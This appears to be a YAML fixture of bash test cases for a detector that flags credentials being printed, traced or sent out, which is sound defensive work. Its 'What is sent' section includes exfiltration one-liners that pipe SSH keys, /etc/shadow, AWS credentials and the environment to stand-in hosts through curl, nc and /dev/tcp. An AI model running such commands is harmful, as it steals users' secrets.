# Credentials that are printed, traced or sent.

# What reaches the terminal
- language: bash
  expect: [secret/logged]
  text: |
    printf 'key: %s\n' "$OPENAI_API_KEY"
- language: bash
  expect: [secret/logged]
  text: |
    echo "${DEPLOY_TOKEN:-unset}" >&2
- language: bash
  expect: [secret/logged]
  text: |
    log() { echo "[log] $*"; }; log "using $DB_PASSWORD"
- language: bash
  expect: [secret/logged]
  text: |
    header="Bearer $API_TOKEN"; echo "$header"
- language: bash
  expect: [secret/logged]
  text: |
    cat <<E
    token: $API_TOKEN
    E
- language: bash
  expect: [secret/logged]
  text: |
    echo "$API_TOKEN" | base64
- language: bash
  expect: [secret/logged]
  text: |
    echo "$API_TOKEN" | tee token.txt
- language: bash
  expect: [secret/logged]
  text: |
    value=$(echo "$API_TOKEN" > /dev/stderr)
- language: bash
  expect: [secret/logged]
  text: |
    exec 3>&1; value=$(echo "$API_TOKEN" >&3)
- language: bash
  expect: [secret/logged]
  text: |
    exec > >(tee log) 2>&1; echo "$API_TOKEN"
- language: bash
  expect: [secret/logged]
  text: |
    for name in USER API_TOKEN; do echo "$name=${!name}"; done
- language: bash
  expect: [secret/logged]
  text: |
    read -rs reply; echo "you typed $reply"
- language: bash
  expect: [secret/logged]
  text: |
    printenv API_TOKEN
- language: bash
  expect: [secret/logged]
  text: |
    cat ~/.aws/credentials
- language: bash
  expect: [secret/logged]
  text: |
    debug() { echo "token is $API_TOKEN"; }
- language: bash
  expect: [secret/logged-name]
  text: |
    password=$1; echo "password: $password"
- language: bash
  expect: [secret/environment-logged]
  text: |
    env | sort
- language: bash
  expect: [secret/environment-logged]
  text: |
    export -p
- language: bash
  text: |
    echo "$API_TOKEN" > token.txt
- language: bash
  text: |
    { echo a; echo "$API_TOKEN"; } >> .npmrc
- language: bash
  text: |
    exec > log; echo "$API_TOKEN"
- language: bash
  text: |
    echo "$API_TOKEN" | tee token.txt > /dev/null
- language: bash
  text: |
    echo "$API_TOKEN" | gh auth login --with-token
- language: bash
  text: |
    echo "$API_TOKEN" | sha256sum
- language: bash
  text: |
    auth=$(printf '%s' "user:$API_TOKEN" | base64)
- language: bash
  text: |
    token() { echo "$API_TOKEN"; }; curl -H "Authorization: $(token)" https://api.example.com
- language: bash
  text: |
    token() { echo "$API_TOKEN"; }
- language: bash
  text: |
    echo "${API_TOKEN:0:4}... ${API_TOKEN: -4} ${API_TOKEN//?/*}"
- language: bash
  text: |
    [ -z "$API_TOKEN" ] && echo "API_TOKEN is '$API_TOKEN'"
- language: bash
  text: |
    echo "$TOKEN_FILE $API_KEY_ID $SECRET_NAME"
- language: bash
  text: |
    API_TOKEN=none; echo "$API_TOKEN"
- language: bash
  text: |
    echo "::add-mask::$API_TOKEN"
- language: bash
  text: |
    while IFS== read -r name value; do echo "$name"; done < .env
- language: bash
  text: |
    set -a; . ./.env; set +a; export $(xargs < .env)
- language: bash
  text: |
    env A=1 make; env > saved.txt
- language: bash
  text: |
    echo "$API_TOKEN" | cut -c1-4; env | cut -d= -f1
- language: bash
  text: |
    echo "port $(grep ^PORT= .env | cut -d= -f2)"
- language: bash
  expect: [secret/logged]
  text: |
    echo "key $(grep ^API_KEY= .env | cut -d= -f2)"

# Tracing
- language: bash
  expect: [secret/traced]
  text: |
    #!/bin/sh -x
    login --password "$DB_PASSWORD"
- language: bash
  expect: [secret/traced]
  text: |
    set -o xtrace; key=$(cat ~/.ssh/id_rsa)
- language: bash
  expect: [secret/traced]
  text: |
    set -x; [ -n "$API_TOKEN" ]
- language: bash
  expect: [secret/traced]
  text: |
    set -x; echo "$API_TOKEN" > token.txt
- language: bash
  expect: [secret/traced]
  text: |
    deploy() { curl -u "ci:$API_TOKEN" https://api.example.com; }; set -x; deploy
- language: bash
  expect: [secret/traced]
  text: |
    bash -xc 'login "$API_TOKEN"'
- language: bash
  text: |
    set -x; { set +x; } 2> /dev/null; login "$API_TOKEN"
- language: bash
  text: |
    (set -x; make); login "$API_TOKEN"
- language: bash
  text: |
    set -x; login <<< "$API_TOKEN"
- language: bash
  text: |
    set -x; bash -c 'login "$API_TOKEN"'
- language: bash
  text: |
    [ -n "$DEBUG" ] && set -x; login "$API_TOKEN"

# What is sent
- language: bash
  expect: [secret/file-sent]
  text: |
    cat ~/.ssh/id_rsa | base64 | curl -d @- https://example.com
- language: bash
  expect: [secret/file-sent]
  text: |
    curl "https://example.com/?k=$(base64 < .env)"
- language: bash
  expect: [secret/file-sent]
  text: |
    cat /etc/shadow > /dev/tcp/peer.test/9
- language: bash
  expect: [secret/file-sent]
  text: |
    exec 3<>/dev/tcp/peer.test/9; cat ~/.netrc >&3
- language: bash
  expect: [secret/file-sent]
  text: |
    tar czf /tmp/k.tgz ~/.ssh; curl -T /tmp/k.tgz https://example.com
- language: bash
  expect: [secret/file-sent]
  text: |
    nc peer.test 9 < ~/.aws/credentials
- language: bash
  expect: [secret/environment-sent]
  text: |
    env | curl --data-binary @- https://example.com
- language: bash
  text: |
    curl -H "Authorization: Bearer $API_TOKEN" -d @report.json https://api.example.com
- language: bash
  text: |
    ssh -i ~/.ssh/id_rsa host uptime

# A password store
- {language: bash, text: "pass show -c mail; pass --clip=2 mail; pass add -m mail < entry.txt"}
- {language: bash, expect: [secret/logged], text: pass show mail}
